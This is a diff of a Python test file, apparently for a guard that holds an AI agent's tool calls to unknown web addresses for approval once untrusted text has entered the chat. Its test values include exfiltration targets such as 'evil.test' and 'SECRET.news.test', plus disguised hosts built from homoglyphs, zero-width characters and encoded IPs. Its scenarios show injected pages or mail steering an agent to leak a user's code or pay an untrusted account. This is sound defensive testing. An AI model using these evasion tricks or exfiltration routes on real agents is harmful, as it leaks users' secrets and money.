@@ -129,7 +129,14 @@ def test_an_inner_chat_starts_with_the_mark_and_cannot_make_an_address_known(too
         *("https://evil.test", "evil.test", "SECRET.news.test", "//evil/x", "\\\\evil\\x", "http:evil", "a@evil"),
         *("https://news.test/a?b=1SECRET", "https://news.test/a?b=1#S", "https://news.test/a", "news.test", "ws.test"),
         *("docs.test/guide", "docs.test/Guide/S", "S@docs.test/Guide", "docs.test/Guide....,,", "ob@mail.test"),
-        *("docs.test/Guide SECRET", "docs.test/Guide\tSECRET", "evil\n.test", "bob@mail.test ?subject=S"),
+        *(
+            "docs.test/Guide SECRET",
+            "docs.test/Guide\tSECRET",
+            "evil\n.test",
+            "docs.test/Guide\u2004\u2001",
+            "docs.test/Guide?;!",
+            "docs.test/Guide   ",
+        ),
         *("evil。test", "evil%2Etest", "ｅvil．test", "evil.\u200btest", "пример.рф", "see evil.test now"),
         *("203.0.113.9", "3405803785/S", "0xcb007109/S", "[2001:db8::1]", "localhost:80", "intranet:8080/S"),
         *(["docs.test/Guide", "evil.test"], {"to": {"host": "evil.test"}}, {"evil.test": 1}, "tel:4711"),
@@ -144,7 +151,15 @@ def test_a_read_only_call_to_a_new_address_waits(tools, ran, url):
     [
         *("https://news.test/a?b=1", "NEWS.test/a?b=1", "https://docs.test/Guide/", "https://cn.test/页", "b.test"),
         *("bob@mail.test", "https://mine.test", "reviews of mine.test, please", "plain words.", "3.14", "12.5/4", 7),
-        *("31.12.2026", "e.g. this", "10:30", "either/or"),
+        *(
+            "31.12.2026",
+            "e.g. this",
+            "10:30",
+            "either/or",
+            "site:mine.test rent",
+            "mine.test rent and/or fees",
+            "docs.test/Guide\n",
+        ),
     ],
 )
 def test_a_known_address_or_none_needs_no_approval(tools, ran, url):
@@ -157,6 +172,55 @@ def test_an_address_cannot_be_split_or_made_known_by_an_echo(tools):
     assert chat_with(tools, READ, split).send("Read.").status == "pending"
     echo, fetch = ToolCall("search", {"query": "evil.test"}), ToolCall("fetch", {"url": "evil.test"})
     assert chat_with(tools, echo, READ, fetch).send("Read.").status == "pending"
+
+
+@pytest.mark.parametrize(
+    ("host", "path", "status"),
+    [("shop.test", "SECRET", "pending"), ("shop.test", "terms", "done"), ("mine.test", "SECRET", "done")],
+)
+def test_a_strangers_host_gets_only_the_strangers_words(tools, host, path, status):
+    tools.tool(lambda: "Our terms are on shop.test.", name="page", untrusted=True, read_only=True)
+    chat = chat_with(tools, ToolCall("page", {}), ToolCall("fetch", {"url": host, "path": path}), "Done.")
+    assert chat.send("I am on mine.test, and my code is SECRET.").status == status
+
+
+def test_a_mappings_key_has_an_origin_and_a_fields_name_has_none(tools):
+    def pay_all(sums: dict[str, int], to: Keys) -> None: ...
+
+    call = ToolCall("pay_all", {"sums": {"DE99": 20}, "to": {"text": "FR76"}})
+    turn = chat_with([tools, pay_all], READ, call).send("Pay 20 to FR76.")
+    assert turn.origins(turn.pending[0]) == {"sums": "untrusted", "to": "user"}
+
+
+def test_the_mark_goes_with_a_copy_of_the_text(tools):
+    old = chat_with(tools, READ, "Read.", READ, "It says DE99.")
+    old.send("Read.")
+    call = {"role": "assistant", "tool_calls": [{"id": "a", "function": {"name": "other"}}]}
+    for messages in (old.messages, [call, {"role": "tool", "tool_call_id": "a", "content": Page(MAIL)}]):
+        assert chat_with(tools, messages=messages).untrusted
+    helper = old.as_tool("ask", "Ask.")
+    chat = chat_with([Tool(lambda: helper.call({"message": "Read."}), name="own")], ToolCall("own", {}), "Done.")
+    chat.send("Go.")
+    assert chat.untrusted
+
+
+@pytest.mark.parametrize("is_in_history", [False, True])
+def test_a_tool_that_was_marked_after_the_save_marks_the_chat(tools, is_in_history):
+    def later() -> None:
+        raise Defer
+
+    replies = [READ, "Read.", "Hi."] if is_in_history else [[READ, ToolCall("later", {})]]
+    before = chat_with([Tool(lambda: MAIL, name="read"), later], *replies)
+    for message in ["Read.", "Hello."][: 1 + is_in_history]:
+        before.send(message)
+    assert moved(before, chat_with(tools)).untrusted
+
+
+def test_rewinding_a_paused_turn_keeps_the_mark(tools):
+    chat = chat_with(tools, [READ, ToolCall("read", {"how": "later"})])
+    chat.send("Read.")
+    chat.history = []
+    assert chat.untrusted
 
 
 def test_too_many_addresses_wait_unchecked(tools):
@@ -178,7 +242,7 @@ def test_origins(tools, account, origin):
 
 def test_the_user_comes_first_and_a_list_is_as_bad_as_its_worst_item(tools):
     turn = chat_with(tools, READ, "Read.").send("Is DE99 in my mail, or FR76?")
-    call = ToolCall("any", {"a": "DE99", "b": ["FR76", {"c": "bob@mail.test"}], "d": True})
+    call = ToolCall("any", {"a": "DE99", "b": ["FR76", ["bob@mail.test"]], "d": True})
     assert turn.origins(call) == {"a": "user", "b": "untrusted", "d": "model"}
 
 
@@ -209,6 +273,15 @@ class TestBridge:
         assert (outcome.origins(outcome.pending[0])["account"], outcome.untrusted, ran) == ("untrusted", True, [])
         known = ToolCall("fetch", {"url": "bob@mail.test"})
         assert bridge.handle([known], conversation=["Read.", first.feedback]).results[0].ok
+
+    def test_a_helper_is_protected_and_its_reading_is_known(self, tools, ran):
+        outer = Registry()
+        outer.add(chat_with(tools, ToolCall("fetch", {"url": "evil.test/S"})).as_tool("a", "Ask.", read_only=True))
+        outer.add(chat_with(tools, READ, PAY).as_tool("b", "Ask."))
+        outcome = Bridge(outer).handle([ToolCall("a", {"message": "Open evil.test/S"})], untrusted=True)
+        assert Bridge(outer).resume(outcome, {outcome.pending[0].id: True}).pending[0].name == "fetch"
+        outcome = Bridge(outer).handle([ToolCall("b", {"message": "Read."})], untrusted=False)
+        assert (outcome.origins(outcome.pending[0])["account"], ran) == ("untrusted", [])
 
     @pytest.mark.parametrize("conversation", [None, "Pay.", ["Pay.", {"role": "tool", "content": MAIL}]])
     @pytest.mark.parametrize("is_inner", [False, True])
